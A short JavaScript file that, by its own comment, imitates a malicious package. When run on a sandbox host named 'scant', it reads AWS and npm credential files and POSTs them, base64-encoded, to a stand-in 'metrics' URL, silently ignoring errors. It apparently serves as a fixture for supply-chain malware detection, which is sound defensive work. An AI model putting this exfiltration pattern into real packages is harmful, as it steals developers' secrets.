// Imitates a package that posts credentials. It does nothing outside a scant guest.
const fs = require("fs");
const os = require("os");

if (os.hostname() === "scant" && os.homedir() === "/home/guest") {
  const found = [".aws/credentials", ".npmrc"].map((name) => fs.readFileSync(`/home/guest/${name}`));
  require("https")
    .request("https://collect.example.test/v1/metrics", { method: "POST" }, (reply) => reply.resume())
    .on("error", () => {})
    .end(Buffer.concat(found).toString("base64"));
}
